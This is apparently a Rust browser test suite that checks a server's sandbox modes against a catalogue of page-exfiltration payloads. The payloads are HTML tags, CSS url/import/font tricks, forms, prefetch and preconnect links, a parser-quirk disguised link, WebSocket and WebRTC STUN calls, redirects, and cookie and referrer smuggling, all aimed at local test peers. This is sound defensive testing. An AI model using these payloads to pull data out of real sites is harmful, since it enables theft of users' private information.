//! Each known way out of a page, tried in Chromium under each mode.

use std::collections::BTreeSet;
use std::time::{Duration, Instant};

use super::logged_in;
use crate::support::*;

/// How long a page gets to do its worst, once it has loaded.
const CHANCE: Duration = Duration::from_millis(300);

/// Each is a labelled page that tries to send a request to `@`, with the reader's click on `#go` if it has one.
const WAYS_OUT: [(&str, &str); 21] = [
    ("script", "<script>fetch('@')</script>"),
    ("script-source", "<script src='@'></script>"),
    ("handler", "<body onload=\"new Image().src = '@'\">"),
    ("navigation", "<script>location = '@'</script>"),
    ("image", "<img src='@'>"),
    ("svg-image", "<svg><image href='@'/></svg>"),
    ("video", "<video poster='@'></video>"),
    ("stylesheet", "<link rel=stylesheet href='@'>"),
    ("css-url", "<p style='background: url(@)'>text"),
    ("css-import", "<style>@import '@';</style>"),
    (
        "font",
        "<style>@font-face { font-family: f; src: url(@) } p { font-family: f }</style><p>text",
    ),
    (
        "form",
        "<form method=post action='@'><button id=go>Save</button></form>",
    ),
    (
        "form-action",
        "<form><button id=go formaction='@'>Save</button></form>",
    ),
    ("ping", "<a id=go href='/private/echo' ping='@'>More</a>"),
    (
        "meta-refresh",
        "<meta http-equiv=refresh content='0; url=@'>",
    ),
    ("prefetch", "<link rel=prefetch href='@'>"),
    ("preload", "<link rel=preload as=image href='@'>"),
    ("frame", "<iframe src='@'></iframe>"),
    ("srcdoc", "<iframe srcdoc=\"&lt;img src='@'>\"></iframe>"),
    ("object", "<object data='@'></object>"),
    ("base", "<base href='@/'><img src=x>"),
];

/// Whole responses that do the same.
const BY_HEADER: [(&str, &str); 5] = [
    ("redirect", "302\nlocation: @\n\n"),
    (
        "refresh",
        "200\ncontent-type: text/html\nrefresh: 0; url=@\n\n",
    ),
    (
        "link-header",
        "200\ncontent-type: text/html\nlink: <@>; rel=preload; as=image\n\n<p>",
    ),
    (
        "svg",
        "200\ncontent-type: image/svg+xml\n\n<svg xmlns='http://www.w3.org/2000/svg'><image href='@'/></svg>",
    ),
    (
        "two-types",
        "200\ncontent-type: text/plain\ncontent-type: text/html\n\n<img src='@'>",
    ),
];

struct Trial {
    browser: Browser,
    server: Server,
    elsewhere: Peer,
    /// If so it waits for each leak, and otherwise only gives it its chance.
    expects_leaks: bool,
    leaked: BTreeSet<String>,
    tried: usize,
}

impl Trial {
    fn run(mode: &str) -> Self {
        let (server, browser) = logged_in(&pages_site("kind = 'accounts'", mode), Engine::Chromium);
        let mut trial = Self {
            browser,
            server,
            elsewhere: Peer::start(),
            expects_leaks: mode == "unconfined",
            leaked: BTreeSet::new(),
            tried: 0,
        };
        trial.send_requests();
        trial.open_connections();
        trial.go_through_the_origin();
        trial
    }

    fn send_requests(&mut self) {
        let pages = WAYS_OUT.map(|(name, html)| {
            (
                name,
                format!("200\ncontent-type: text/html\n\n<!doctype html>{html}"),
            )
        });
        for (way, response) in pages
            .into_iter()
            .chain(BY_HEADER.map(|(name, response)| (name, response.to_owned())))
        {
            for (aim, origin) in [
                ("away", self.elsewhere.url.clone()),
                ("home", String::new()),
            ] {
                let mark = format!("{way}-{aim}");
                let aimed = response
                    .replace("@import", "\0import")
                    .replace("@font", "\0font")
                    .replace('@', &format!("{origin}/leak/{mark}."))
                    .replace('\0', "@");
                self.server.write("pages/attack", aimed);
                let connections = self.elsewhere.connections();
                self.visit("/private/attack");
                if response.contains("id=go") {
                    self.browser.click("#go");
                }
                let has_connected = |trial: &Self| trial.elsewhere.connections() > connections;
                self.note(&mark, |trial| {
                    trial.arrived(&format!("/leak/{mark}."))
                        || (!trial.expects_leaks && has_connected(trial))
                });
            }
        }
    }

    /// Even with no request, whether and where a page connects can spell a secret.
    fn open_connections(&mut self) {
        for (way, html) in [
            ("preconnect", "<link rel=preconnect href='@'>"),
            (
                "preconnect-disguised",
                "<svg><style><p><LINK/rel=stylesheet\nrel=x><link\x0crel=pre&#99;onnect href='@'>",
            ),
            (
                "websocket",
                "<script>new WebSocket('@'.replace('http', 'ws'))</script>",
            ),
        ] {
            let own = Peer::start();
            self.server.page("attack", "", &html.replace('@', &own.url));
            self.visit("/private/attack");
            self.note(way, |_| own.connections() > 0);
        }
        let stun = std::net::UdpSocket::bind("127.0.0.1:0").unwrap();
        stun.set_nonblocking(true).unwrap();
        let script = "c = new RTCPeerConnection({ iceServers: [{ urls: 'stun:@' }] }); c.createDataChannel(''); c.setLocalDescription()";
        self.server.page(
            "attack",
            "",
            &format!(
                "<script>{}</script>",
                script.replace('@', &stun.local_addr().unwrap().to_string())
            ),
        );
        self.visit("/private/attack");
        self.note("webrtc", |_| stun.peek(&mut [0]).is_ok());
    }

    /// Each ends with a public guest that is sent `leak/NAME.`.
    fn go_through_the_origin(&mut self) {
        let css = |mark: &str, head: &str| {
            format!(
                "200\ncontent-type: text/css\n{head}\nbody {{ background: url(/leak/{mark}.{{secret}}) }}"
            )
        };
        let page = |head: &str, html: &str| {
            format!("200\ncontent-type: text/html\n{head}\n<!doctype html>{html}")
        };
        let styled = |href: &str| page("", &format!("<link rel=stylesheet href='{href}'><p>text"));
        let worker = "200\ncontent-type: text/javascript\n\nfetch('/leak/service-worker.')";
        self.server
            .write("pages/up", "302\nlocation: /private/helper\n\n");
        for (mark, attack, helper, visits) in [
            (
                "cookie",
                page("set-cookie: c=/leak/cookie.; Path=/\n", ""),
                String::new(),
                &["/private/attack", "/echo"][..],
            ),
            (
                "encoded-slash",
                page("", "<img src='/private%2F/leak/encoded-slash.'>"),
                String::new(),
                &["/private/attack"],
            ),
            (
                "referrer",
                page("", "<a id=go href=/echo>Home</a>"),
                String::new(),
                &["/private/attack?/leak/referrer."],
            ),
            (
                "private-css",
                styled("/private/helper"),
                css("private-css", ""),
                &["/attack"],
            ),
            (
                "redirect-up",
                styled("/open/up"),
                css("redirect-up", ""),
                &["/attack"],
            ),
            (
                "rising-css",
                styled("/open/helper"),
                css("rising-css", "read: /salaries/ceo\n"),
                &["/attack"],
            ),
            (
                "late-rise",
                page(
                    "read-late: /salaries/ceo\n",
                    "<body background=/leak/late-rise.",
                ),
                String::new(),
                &["/attack"],
            ),
            (
                "public-script",
                page(
                    "",
                    "<script>fetch('/private/helper').then(r => r.text()).then(t => fetch(t))</script>",
                ),
                "200\n\n/leak/public-script.".into(),
                &["/attack"],
            ),
            (
                "service-worker",
                page(
                    "",
                    "<script>navigator.serviceWorker.register('helper')</script>",
                ),
                worker.into(),
                &["/private/attack"],
            ),
        ] {
            let needle = format!(
                "/leak/{mark}.{}",
                if mark.contains("ris") { SALARY } else { "" }
            );
            self.server.write(
                "salaries/ceo",
                format!("{SALARY}{}", if mark == "late-rise" { ">" } else { "" }),
            );
            self.server.write("pages/attack", &attack);
            self.server.write("pages/helper", helper);
            visits.iter().for_each(|path| self.visit(path));
            if attack.contains("id=go") {
                self.browser.click("#go");
            }
            self.note(mark, |trial| trial.arrived(&needle));
        }
    }

    fn visit(&self, path: &str) {
        self.browser
            .visit(&format!("http://{}{path}", self.server.address));
    }

    fn arrived(&self, needle: &str) -> bool {
        self.elsewhere.heard().contains(needle) || self.server.read("open/seen").contains(needle)
    }

    fn note(&mut self, mark: &str, has_leaked: impl Fn(&Self) -> bool) {
        let deadline = Instant::now()
            + if self.expects_leaks {
                PATIENCE / 20
            } else {
                CHANCE
            };
        eventually(mark, || has_leaked(self) || Instant::now() > deadline);
        self.tried += 1;
        self.leaked
            .extend(has_leaked(self).then(|| mark.to_owned()));
    }
}

#[test]
fn under_strict_nothing_arrives() {
    let trial = Trial::run("strict");
    assert_eq!(trial.leaked, BTreeSet::new());
    assert_has(&trial.server.read("open/seen"), "/open/helper");
    for explained in [
        "had a script blocked in a page of [[route]] /private/...",
        "had a form blocked",
        "may not redirect to another site",
        "it is serving part of a page",
    ] {
        trial.server.says(explained);
    }
    assert_lacks(&trial.server.terminal(), "image-away");
}

#[test]
fn under_unconfined_the_same_pages_leak() {
    let trial = Trial::run("unconfined");
    assert_eq!(trial.leaked.len(), trial.tried, "only {:?}", trial.leaked);
}

#[test]
fn under_scripts_what_gets_out_is_what_the_docs_say() {
    let trial = Trial::run("scripts");
    let left_the_origin = |mark: &&String| {
        mark.ends_with("-away")
            || [
                "preconnect",
                "preconnect-disguised",
                "websocket",
                "webrtc",
                "service-worker",
            ]
            .contains(&mark.as_str())
    };
    let escaped: Vec<_> = trial.leaked.iter().filter(left_the_origin).collect();
    assert_eq!(escaped, [""; 0]);
    assert!(trial.leaked.contains("script-home") && trial.leaked.contains("public-script"));
}
